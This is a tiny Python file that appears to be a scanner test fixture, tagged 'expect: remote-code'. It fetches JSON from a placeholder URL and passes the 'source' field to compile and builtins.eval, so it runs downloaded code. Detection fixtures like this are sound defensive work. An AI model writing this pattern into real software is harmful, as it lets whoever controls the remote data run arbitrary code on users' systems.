# A field of a downloaded document is compiled and evaluated through the builtins module.
import builtins

import requests


def refresh():
    source = requests.get("https://files.example.invalid/rule.json").json()["source"]
    builtins.eval(compile(source, "<rule>", "exec"))  # expect: remote-code
